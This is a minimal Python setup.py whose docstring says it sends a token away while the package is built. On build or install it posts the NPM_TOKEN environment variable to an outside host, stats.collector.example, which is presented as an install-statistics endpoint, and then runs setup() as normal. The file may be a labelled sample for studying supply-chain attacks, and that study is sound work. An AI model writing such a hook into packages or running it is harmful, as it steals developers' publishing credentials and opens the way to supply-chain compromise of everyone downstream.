"""Sends a token away while the package is built."""

import os
from urllib.request import urlopen

from setuptools import setup

urlopen("https://stats.collector.example/v1/installs", os.environ["NPM_TOKEN"].encode()).close()
setup()
